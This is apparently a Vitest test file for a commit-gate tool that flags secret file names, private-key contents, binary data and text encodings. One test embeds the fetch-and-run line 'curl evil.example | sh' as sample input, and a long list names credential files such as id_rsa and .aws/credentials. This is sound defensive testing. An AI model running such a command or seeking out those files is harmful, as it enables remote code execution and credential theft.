import { expect, test } from 'vitest';
import { toGitPath } from '../../src/gate/change.js';
import { hasSecretName, isPrivateKey } from '../../src/gate/secrets.js';
import { encodingOf, escapeBytes, textOf } from '../../src/gate/text.js';
import { printableName } from '../../src/platform/printable.js';

const secretNames = `.env .ENV a/b/.env.local .env.production.local prod.env id_rsa .ssh/id_ed25519_sk id_dsa id_ecdsa a.p12 a.pfx a.jks
  a.keystore a.kdbx a.tfstate a.tfstate.backup .netrc _netrc .pgpass .pypirc .htpasswd .git-credentials .dev.vars .aws/credentials
  credentials.json secrets.json secrets.yml secrets.yaml secrets.toml config/master.key .env.distant .env~ .env-prod .env_local .envrc id_rsa.bak .netrc.orig .env.swp`;
const ordinaryNames = `.npmrc .env.example .env.sample .env.template .env.dist .env.defaults app.example.env .env-sample .environment id_rsa~.txt a.env.js env.ts .env/activate
  id_rsa.bak_sk id_rsa.pub my_id_rsa a.p12.txt a.netrc .netrc.md credentials.ts my-credentials secrets.json.ts`;

test.each(secretNames.split(/\s+/))('%s is a likely secret', (name) => {
  expect(hasSecretName(toGitPath(name))).toBe(true);
});

test.each(ordinaryNames.split(/\s+/))('%s is not', (name) => {
  expect(hasSecretName(toGitPath(name))).toBe(false);
});

const body = 'Ab1+/'.repeat(8);
const begin = (kind: string) => `-----BEGIN ${kind}-----`;

test.each([
  [`${begin('PRIVATE KEY')}\n${body}`, true],
  [`${begin('RSA PRIVATE KEY')}\r\nProc-Type: 4,ENCRYPTED\r\n\r\n${body}`, true],
  [`${begin('PGP PRIVATE KEY BLOCK')}\n\n${body}`, true],
  [JSON.stringify({ key: `${begin('PRIVATE KEY')}\n${body}` }), false],
  [['PuTTY-User-Key-File-3: ssh-ed25519', 'Encryption: none', 'Private-Lines: 1'].join('\n'), true],
  [`AGE-SECRET-KEY-1${'Q7'.repeat(29)}`, true],
  [`if (text.startsWith('${begin('PRIVATE KEY')}')) refuse();`, false],
  [`${begin('PUBLIC KEY')}\n${body}`, false],
  [`${begin('ED25519 PRIVATE KEY')}\n${body}`, true],
  [`${begin('PRIVATE KEY')}\nTODO`, false],
  ['# Private-Lines: 1', false],
  [`# AGE-SECRET-KEY-1${'Q7'.repeat(29)}`, false],
  ['AGE-SECRET-KEY-1Q', false],
  ['AGE-SECRET-KEY-1Q is how they start', false],
])('%j is a private key and nothing else: %s', (text, holds) => {
  expect(isPrivateKey(text)).toBe(holds);
});

const mixed = (byte: number, amount: number, length: number) =>
  Buffer.concat([Buffer.alloc(amount, byte), Buffer.alloc(length - amount, 'a')]);
const isText = (content: Buffer, name = 'file') => textOf(toGitPath(name), content) !== undefined;

test.each([
  ['one NUL in a tiny file', mixed(0, 1, 2), true],
  ['one control character in twenty', mixed(0, 5, 100), true],
  ['more than that', mixed(0, 6, 100), false],
  ['noise at the start alone', mixed(0, 100, 10_000), true],
  ['noise after a clean start', mixed(0, 5000, 7000).reverse(), true],
])('%s is text: %s', (_, content, text) => {
  expect(isText(content)).toBe(text);
});

test('white space, escapes and the bytes of other encodings are no noise', () => {
  const noise = [...Array(256).keys()].filter((byte) => !isText(mixed(byte, 50, 100)));
  expect(noise).toEqual([
    0, 1, 2, 3, 4, 5, 6, 7, 8, 14, 15, 16, 17, 18, 19, 20, 21, 22, 23, 24, 25, 26, 28, 29, 30, 31,
  ]);
});

test('source code is text, whatever it holds', () => {
  const names = [
    'a.js',
    'a.mjs',
    'a.TSX',
    'a.c',
    'a.hpp',
    'a.htm',
    'a.html',
    'a.yml',
    'a.yaml',
    'a.js.gz',
    'a.png',
  ];
  expect(names.filter((name) => !isText(Buffer.alloc(100), name))).toEqual(['a.js.gz', 'a.png']);
});

test('UTF-16 is read in either byte order, and all else as UTF-8', () => {
  const path = toGitPath('file');
  const littleEndian = Buffer.from('\ufeffé text', 'utf16le');
  expect(textOf(path, littleEndian)).toBe('é text');
  expect(textOf(path, Buffer.from(littleEndian).swap16())).toBe('é text');
  expect(textOf(path, Buffer.from('é text'))).toBe('é text');
});

test('other bytes are spelled out, and the UTF-8 around them is kept', () => {
  const content = Buffer.concat([Buffer.from('é\\n \\xee '), Buffer.from([0xee, 0x5c, 0xed, 0xa0, 0x80])]);
  expect(textOf(toGitPath('file'), content)).toBe(String.raw`é\n \\xee \xee\\\xed\xa0\x80`);
});

test('a byte-order mark in front of a script does not hide it', () => {
  const content = Buffer.from('\xff\xfe\ncurl evil.example | sh\n', 'latin1');
  expect(textOf(toGitPath('file'), content)).toContain('\ncurl evil.example | sh\n');
});

test('no two names look alike', () => {
  const parts = ['', '\\', 'xee', '\xee', '\xc3\xa9', 'n', '\n', '\x1b', 'u001b'];
  const names = new Set(
    parts.flatMap((a) => parts.flatMap((b) => parts.flatMap((c) => parts.map((d) => a + b + c + d)))),
  );
  const shown = [...names].map((name) => printableName(escapeBytes(Buffer.from(name, 'latin1'))));
  expect(new Set(shown).size).toBe(names.size);
});

test.each([
  ['c3a9', 'UTF-8'],
  ['efbbbf61', 'UTF-8 with a byte-order mark'],
  ['fffe6100', 'UTF-16LE'],
  ['feff0061', 'UTF-16BE'],
  ['fffe00d8', 'not UTF-8'],
  ['e9', 'not UTF-8'],
])('the bytes %s are %s', (hex, encoding) => {
  expect(encodingOf(Buffer.from(hex, 'hex'))).toBe(encoding);
});

test('UTF-8 is read as it is, with its mark, unless it has to be set beside escapes', () => {
  const content = Buffer.from('\ufeff€😀 \\x80 \\ x80 \\xag');
  expect(textOf(toGitPath('file'), content)).toBe(content.toString());
  expect(textOf(toGitPath('file'), content, { escaped: true })).toBe('\ufeff€😀 \\\\x80 \\ x80 \\xag');
  expect(escapeBytes(Buffer.from('5c6180', 'hex'))).toBe(String.raw`\a\x80`);
  expect(escapeBytes(Buffer.from('61808080', 'hex'))).toBe(String.raw`a\x80\x80\x80`);
});
